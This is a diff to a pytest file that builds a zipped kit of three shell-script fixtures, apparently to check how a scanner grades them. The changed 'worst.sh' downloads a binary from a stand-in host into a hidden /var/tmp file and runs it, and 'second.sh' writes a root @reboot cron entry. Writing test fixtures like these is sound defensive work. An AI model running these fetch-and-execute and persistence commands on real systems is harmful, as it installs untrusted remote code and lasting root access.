@@ -11,7 +11,7 @@ from service import script
 
 pytestmark = pytest.mark.any_engine
 KIT = zipped({
-    "worst.sh": script("wget -q worst.test/bot; chmod +x bot; ./bot"),
+    "worst.sh": script("wget -qO /var/tmp/.bot worst.test/bot; chmod +x /var/tmp/.bot; /var/tmp/.bot"),
     "second.sh": script("curl -so /dev/null second.test/; echo '@reboot root true' >/etc/cron.d/second"),
     "calm.sh": script("/bin/echo calm-word"),
     "README": b"Three scripts.\n"})
